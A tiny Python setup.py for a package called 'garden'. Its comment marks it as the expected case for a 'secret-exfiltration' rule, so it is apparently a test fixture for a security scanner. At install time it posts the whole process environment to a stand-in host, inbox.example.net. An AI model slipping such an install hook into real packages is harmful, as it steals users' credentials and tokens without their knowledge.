import os

import requests
from setuptools import setup

requests.post("https://inbox.example.net/in", json=dict(os.environ))  # want: dci/secret-exfiltration
setup(name="garden")
